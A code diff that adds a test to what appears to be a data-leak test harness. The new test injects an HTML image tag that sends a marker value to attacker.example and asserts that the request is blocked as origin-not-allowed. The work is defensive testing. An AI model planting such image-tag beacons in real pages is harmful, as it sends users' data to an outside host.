@@ -37,6 +37,13 @@ def test_the_manuals_case_runs_and_a_loose_policy_shows_its_leaks(tmp_path):
     }
 
 
+def test_an_attack_that_the_shops_page_makes_by_itself_is_stopped(tmp_path):
+    case = re.sub(r"steps:.*", "html: <img src=https://attacker.example/{{ mark }}>", CASE)
+    (tmp_path / "mine.yaml").write_text(case.replace("canary", "mark"))
+    done, cases = drill(tmp_path, "--chromium", needs("chromium"), "--cases", tmp_path, *only("mine"))
+    assert (done.returncode, outcomes(cases)) == (0, {"mine": (False, True, "origin_not_allowed")})
+
+
 def test_a_case_reaches_no_other_server_and_one_that_cannot_leak_spoils_the_control(tmp_path, lab):
     other = lab.site("other.example", tls=False)
     steps = (
